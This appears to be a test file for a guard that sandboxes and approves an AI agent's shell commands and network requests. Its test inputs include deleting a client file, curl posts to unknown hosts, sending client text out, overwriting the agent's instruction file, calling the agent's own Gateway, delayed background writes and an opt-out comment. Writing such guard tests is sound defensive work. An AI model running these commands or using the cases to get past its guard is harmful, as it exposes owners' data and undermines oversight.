import { describe, expect, test } from "vitest";
import {
  assignSession,
  CLIENTS_TEXT,
  createCommandStep,
  createExecCall,
  createNonOwnerMessage,
  createOwnerMessage,
  createSendCall,
  createTaintSteps,
  createToolCall,
  expectVerdict,
  PAGE_URL,
  READ_SECRET_STEP,
  RESTART_STEP,
  SECRET,
} from "../support/harness.ts";
import { createSandboxHarness } from "../support/sandbox.ts";

const WORKSPACE = "/home/owner/.openclaw/workspace";
const LISTED_URL = "https://arxiv.org/abs/1902.08318";
const READ_RATES = "GET https://api.rates.example/v1";
const POST_RATES = "POST https://api.rates.example/v1";
const createScriptCall = (connects, overrides = {}) => createExecCall("python3 a.py", "", { connects, ...overrides });

describe("a call", () => {
  test.each([
    ["a deletion", "python3 a.py; rm ~/notes/clients.md", "ask write/unnamed"],
    ["a send", "python3 a.py; curl -d a https://unknown.example", "ask send/unknown-recipient"],
    ["an instruction file", "python3 a.py > AGENTS.md", "ask write/instructions"],
    ["the Gateway", "python3 a.py; curl localhost:18789/tools/invoke", "block guard/self"],
  ])("is still judged for %s", (_, command, expected) => {
    expectVerdict(createSandboxHarness().executeSteps(createExecCall(command)), expected);
  });

  test.each([
    ["elevated", "exec", { command: "python3 a.py", elevated: true }],
    ["on a node", "exec", { command: "python3 a.py", host: "node" }],
    ["declined", "exec", { command: "\n#  Guard: Unsandboxed \r\npython3 a.py" }],
  ])("asks and is not sandboxed if it is %s", (_, tool, params) => {
    const result = createSandboxHarness().executeSteps(createToolCall(tool, params));
    expectVerdict(result, "ask run/untyped");
    expect(result.sandboxed).toBeUndefined();
  });

  test.each([
    [{ sandbox: "off" }, "ask"],
    [{ mode: "shadow" }, "allow"],
  ])("is not sandboxed under %j", (config, verdict) => {
    const result = createSandboxHarness({ config }).executeSteps(createExecCall("python3 a.py"));
    expect([result.verdict, result.sandboxed]).toEqual([verdict, undefined]);
  });

  test("runs inside if it addresses a sandboxed server, and only then", () => {
    const { startCommand } = createSandboxHarness();
    const sandbox = { kind: "os", ports: [8000] };
    expect(startCommand("curl -d a http://127.0.0.1:8000/x", { sandbox })).toMatchObject({ rule: "allow/sandboxed" });
    expect(startCommand("curl -d a http://127.0.0.1:5984/x", { sandbox }).verdict).toBe("ask");
    expect(startCommand("curl -d a http://unknown.example:8000/x", { sandbox }).verdict).toBe("ask");
  });

  test("runs inside through `tool_call`", () => {
    const call = createToolCall("tool_call", { id: "exec", args: { command: "python3 a.py" } });
    expect(createSandboxHarness().executeSteps(call).sandboxed).toBe(true);
  });

  test("needs no plan in the host's container", () => {
    const response = createSandboxHarness().startCommand("python3 a.py", { sandbox: { kind: "host" } });
    expect(response).toEqual({ verdict: "allow", rule: "allow/sandboxed", decision: expect.any(Number) });
  });

  test("has private output, since the program may have read any file", () => {
    const harness = createSandboxHarness().applySteps(createExecCall("python3 a.py", CLIENTS_TEXT));
    expectVerdict(harness.executeSteps(createSendCall("billing@unknown.example", CLIENTS_TEXT)), "block send/trifecta");
  });
});

describe("a described write, which a sandboxed program could redirect with a link,", () => {
  test.each([
    ["echo text > a", undefined],
    ["(sleep 5; echo text > a) &", true],
    ["# guard:unsandboxed\nsleep 5 && echo text > a &", true],
    ["setsid sh -c 'sleep 5; echo text > a'", true],
    ["true <(sleep 5; echo text > a)", true],
    ["sleep 5 &", undefined],
  ])("runs inside if it outlives its result: %s", (command, expected) => {
    const { verdict, sandboxed } = createSandboxHarness().executeSteps(createExecCall(command));
    expect([verdict, sandboxed]).toEqual(["allow", expected]);
  });

  test("runs inside while a sandboxed program runs, unlike a read", () => {
    const { startCommand } = createSandboxHarness();
    const sandbox = { kind: "os", isConcurrent: true };
    expect(startCommand("echo text > a", { sandbox }).rule).toBe("allow/sandboxed");
    expect(startCommand("cat a", { sandbox }).rule).toBe("allow/safe");
  });

  test("keeps code out of the sandbox until it has finished", () => {
    const harness = createSandboxHarness();
    const script = createExecCall("python3 a.py", "", { answer: "timeout" });
    const delayedWrite = createExecCall("sleep 5; echo text > a", "", { late: true });
    expectVerdict(harness.executeSteps(delayedWrite, script), "ask run/untyped");
    expect(harness.executeSteps(createExecCall("(sleep 5; echo text > b) &")).sandboxed).toBe(true);
    expect(harness.executeSteps({ type: "results" }, script).sandboxed).toBe(true);
    expect(harness.executeSteps(delayedWrite, createOwnerMessage("Go on"), script).sandboxed).toBe(true);
  });
});

describe("a request", () => {
  test.each([
    ["a listed site", LISTED_URL, {}, true],
    ["a registry", "https://registry.npmjs.org/left-pad", {}, true],
    ["a configured registry", "http://127.0.0.1:4873/a", { registries: ["http://127.0.0.1:4873/"] }, true],
    ["another loopback port", "http://127.0.0.1:4874/a", { registries: ["http://127.0.0.1:4873/"] }, false],
    ["a listed site, with a body", LISTED_URL, { hasBody: true }, false],
    ["a listed site, with a header", LISTED_URL, { hasCustomHeaders: true }, false],
    ["a listed site, with a secret", `https://arxiv.org/abs/${SECRET}`, {}, false],
    ["a registry, to publish", "https://registry.npmjs.org/left-pad", { method: "PUT", hasBody: true }, false],
    ["a listed name as a subdomain", "https://arxiv.org.unknown.example/abs/1", {}, false],
    ["the URL that the owner typed", PAGE_URL, {}, false],
    ["a trusted host", "https://api.corp.example/x", { method: "POST", hasBody: true }, true],
  ])("to %s", (_, url, overrides, expected) => {
    const harness = createSandboxHarness({ config: { trustedDestinations: ["api.corp.example"] } });
    harness.applySteps(READ_SECRET_STEP);
    harness.startCommand("python3 a.py");
    expect(harness.isRequestAllowed(url, overrides)).toBe(expected);
  });

  test("is denied once no command is in flight", () => {
    const harness = createSandboxHarness();
    harness.guard.sandbox.endCommand(harness.startCommand("python3 a.py").sandbox.call);
    expect(harness.isRequestAllowed(LISTED_URL)).toBe(false);
  });

  test("needs the approval of every session with a command in flight", () => {
    const harness = createSandboxHarness();
    harness.applySteps(
      createScriptCall([READ_RATES]),
      createScriptCall([READ_RATES]),
      assignSession("other", createTaintSteps()),
    );
    harness.startCommand("python3 b.py");
    expect(harness.isRequestAllowed("https://api.rates.example/")).toBe(true);
    harness.startCommand("python3 b.py", { session: "other" });
    expect(harness.isRequestAllowed("https://api.rates.example/")).toBe(false);
  });

  test.each([
    ["the owner's next turn", createOwnerMessage("Go on"), "https://api.rates.example/"],
    ["a non-owner's turn", createNonOwnerMessage("Hi"), LISTED_URL],
  ])("of a background process is judged under %s", (_, message, url) => {
    const harness = createSandboxHarness();
    harness.applySteps(createScriptCall([READ_RATES]), createScriptCall([READ_RATES]));
    harness.startCommand("python3 server.py");
    expect(harness.isRequestAllowed(url)).toBe(true);
    harness.applySteps(message);
    expect(harness.isRequestAllowed(url)).toBe(false);
  });
});

describe("a retry", () => {
  test("is proposed to the model, and asks for exactly the denied hosts", () => {
    const harness = createSandboxHarness();
    const call = createScriptCall([READ_RATES, `GET ${LISTED_URL}`, "POST https://up.example/a"]);
    expect(harness.executeSteps(call).reason).toMatch(
      /read from `api.rates.example`.*send to `up.example`.*same command again/,
    );
    const result = harness.executeSteps(call);
    expectVerdict(result, "ask sandbox/host");
    expect(result.prompt).toMatch(/read from `api.rates.example`.*send to `up.example`.*python3 a.py/s);
    expect(result.prompt).not.toContain("from `arxiv");
    expect(result.denied).toEqual([]);
  });

  test("that is approved to read covers no send, subdomain or other port", () => {
    const harness = createSandboxHarness().applySteps(createScriptCall([READ_RATES]));
    const connects = [POST_RATES, "GET https://a.api.rates.example/", READ_RATES];
    expect(harness.executeSteps(createScriptCall(connects)).denied).toEqual([
      "api.rates.example",
      "a.api.rates.example",
    ]);
    const otherPort = createExecCall("python3 b.py", "", { connects: ["GET https://api.rates.example:8443/"] });
    expect(harness.executeSteps(otherPort).denied).toEqual(["api.rates.example"]);
  });

  test("with 'always' makes a grant that survives a restart", () => {
    const harness = createSandboxHarness().applySteps(
      createScriptCall([READ_RATES]),
      createScriptCall([READ_RATES], { answer: "allow-always" }),
      RESTART_STEP,
      createOwnerMessage("Go on"),
    );
    expect(harness.executeSteps(createScriptCall([READ_RATES])).denied).toEqual([]);
    expect(harness.executeSteps(createScriptCall([POST_RATES])).denied).toEqual(["api.rates.example"]);
  });

  test("does not ask again for what the owner denied", () => {
    const call = createScriptCall([READ_RATES], { answer: "deny" });
    expectVerdict(createSandboxHarness().executeSteps(call, call, call, call), "block approval/denied");
  });

  test("in a job notifies the owner, whose grant covers the next run", () => {
    const run = (session) =>
      assignSession(session, { type: "scheduled", job: "rates", text: "Go on." }, { ...createTaintSteps()[1] });
    const harness = createSandboxHarness();
    const { notice } = harness.executeSteps(
      run("one"),
      assignSession("one", createScriptCall([READ_RATES]), createScriptCall([READ_RATES])),
    );
    expect(notice).toContain("api.rates.example");
    harness.applySteps(createCommandStep(/\/guard allow \d+/.exec(notice)[0]));
    expect(harness.executeSteps(run("two"), assignSession("two", createScriptCall([READ_RATES]))).denied).toEqual([]);
    expect(harness.executeSteps(createScriptCall([READ_RATES])).denied).toEqual(["api.rates.example"]);
  });

  test("is not needed after the approval of a described request", () => {
    const call = createExecCall("python3 a.py | curl -d a https://api.rates.example/v1", "", {
      connects: [POST_RATES],
    });
    expect(createSandboxHarness().executeSteps(call)).toMatchObject({ verdict: "ask", sandboxed: true, denied: [] });
  });

  test("asks for a directory, which is writable for the turn", () => {
    const harness = createSandboxHarness();
    const call = createExecCall(
      "python3 a.py",
      "OSError: [Errno 30] Read-only file system: '/home/owner/notes/new/a.txt'",
    );
    expectVerdict(harness.executeSteps(call, { ...call, result: "" }), "ask sandbox/directory");
    expect(harness.startCommand("python3 b.py").sandbox.writableDirectories).toEqual([WORKSPACE, "/home/owner/notes"]);
    harness.applySteps(createOwnerMessage("Go on"));
    expect(harness.startCommand("python3 b.py").sandbox.writableDirectories).toEqual([WORKSPACE]);
  });

  test.each(["/home/owner/a.txt", "/home/owner/.ssh/config", "/home/a", "/etc/hosts", "/home/owner/.openclaw/a"])(
    "cannot ask for the directory of %s",
    (path) => {
      const harness = createSandboxHarness({ files: { "~/.ssh/config": "", "/etc/hosts": "" } });
      const call = createExecCall("python3 a.py", `sh: 1: cannot create ${path}: Read-only file system`);
      expect(harness.executeSteps(call).reason).toContain("# guard:unsandboxed");
      expectVerdict(harness.executeSteps(call), "allow");
    },
  );
});

describe("a project", () => {
  const files = {
    "~/code/tides/.git/HEAD": "",
    "~/code/tides/src/a.py": "",
    "~/code/plain/a.py": "",
    "~/.git/HEAD": "",
  };

  test.each([
    ["Fix ~/code/tides", "~/code/tides/src", ["/home/owner/code/tides"]],
    ["Fix it", "~/code/tides", []],
    ["Fix ~/code/plain", "~/code/plain", []],
    ["Look in ~/code", "~/code/tides", []],
  ])("after '%s', for a command in %s, adds %j", (text, directory, expected) => {
    const { sandbox } = createSandboxHarness({ files, text }).startCommand(`cd ${directory} && python3 a.py`);
    expect(sandbox.writableDirectories).toEqual([WORKSPACE, ...expected]);
  });
});
